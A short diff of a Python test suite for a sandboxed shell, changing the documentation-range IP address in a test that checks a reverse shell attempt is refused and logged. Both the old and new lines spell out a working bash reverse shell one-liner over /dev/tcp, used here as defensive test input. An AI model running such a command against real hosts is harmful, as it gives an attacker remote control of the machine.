@@ -149,8 +149,8 @@ async def test_a_script_sent_to_a_nested_shell_is_logged(shell):
 
 
 async def test_a_reverse_shell_is_logged_and_refused(shell):
-    assert "Connection refused" in await shell.run("bash -i >& /dev/tcp/192.0.2.99/4444 0>&1")
-    assert shell.logged(NetworkAttempt) == [NetworkAttempt("bash", "192.0.2.99", 4444)]
+    assert "Connection refused" in await shell.run("bash -i >& /dev/tcp/203.0.113.99/4444 0>&1")
+    assert shell.logged(NetworkAttempt) == [NetworkAttempt("bash", "203.0.113.99", 4444)]
 
 
 async def test_kill_reaches_a_daemon(shell):
